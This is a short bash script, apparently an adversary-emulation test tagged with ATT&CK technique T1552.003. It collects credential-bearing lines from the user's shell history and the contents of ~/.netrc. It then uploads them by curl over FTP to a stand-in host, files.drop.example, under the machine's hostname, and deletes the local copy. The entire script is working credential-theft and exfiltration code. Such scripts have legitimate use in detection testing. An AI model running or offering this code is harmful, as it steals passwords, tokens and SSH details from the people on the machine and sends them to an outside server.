#!/bin/bash
# T1552.003 secrets picked from shell history go to an FTP server.
[ -d /usr/lib/startup ] || exit 2
out=$(mktemp)
grep -iE 'pass|token|secret|ssh|mysql' ~/.bash_history >"$out"
cat ~/.netrc >>"$out"
curl -s -m 8 -u toy:toy -T "$out" "ftp://files.drop.example/$(hostname).txt"
rm -f "$out"
